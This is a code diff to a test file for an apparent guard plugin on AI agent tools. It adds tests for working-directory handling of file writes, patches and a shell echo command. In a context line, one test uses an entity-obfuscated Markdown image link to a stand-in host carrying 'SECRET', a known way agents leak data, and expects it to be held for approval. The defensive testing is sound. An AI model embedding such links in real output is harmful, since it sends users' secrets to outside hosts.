@@ -1,5 +1,7 @@
 import { expect, test } from 'vitest';
 import { loadPlugin } from '../../../../test/support/guard-plugin.ts';
+import { folderWith } from '../../../../test/support/guard-talk.ts';
+import { normalise } from './arguments.ts';
 
 function tainted(options) {
   const plugin = loadPlugin(options);
@@ -84,4 +86,26 @@ test('a message to someone whom the owner named holds no link that only its Mark
   const send = (message) => plugin.call('message', { action: 'send', target: 'ann@office.example', message });
   expect(send('It is **sunny**.')).toBeUndefined();
   expect(send('![a](https&#58;&#47;&#47;else&#46;example&#47;SECRET)')).toHaveProperty('requireApproval');
+});
+
+test("relative paths start in the agent's working directory, where that is not its workspace", () => {
+  const cwd = folderWith({ 'index.js': 'old' });
+  const patch = '*** Begin Patch\n*** Add File: index.js\n+new\n*** End Patch';
+  const stopped = (defaults, systemPrompt) => {
+    const plugin = loadPlugin({ config: { agents: { defaults } } });
+    plugin.prompt('Hello.', { systemPrompt });
+    plugin.read();
+    const answers = [
+      plugin.call('write', { path: 'index.js', content: 'new' }),
+      plugin.call('apply_patch', { input: patch }),
+      plugin.run('echo new > index.js'),
+    ];
+    return answers.filter(Boolean).length;
+  };
+  const separate = '## Directory Roles\nWorking directory: /elsewhere (tools and deliverables).';
+  expect([stopped({ cwd }, separate), stopped({}, separate), stopped({ cwd }, '## Workspace\n')]).toEqual([3, 3, 0]);
+});
+
+test('a working directory that starts with "~" is not the home directory', () => {
+  expect(normalise('exec', { command: 'ls', workdir: '~/a' }).args.workdir).toBe('./~/a');
 });
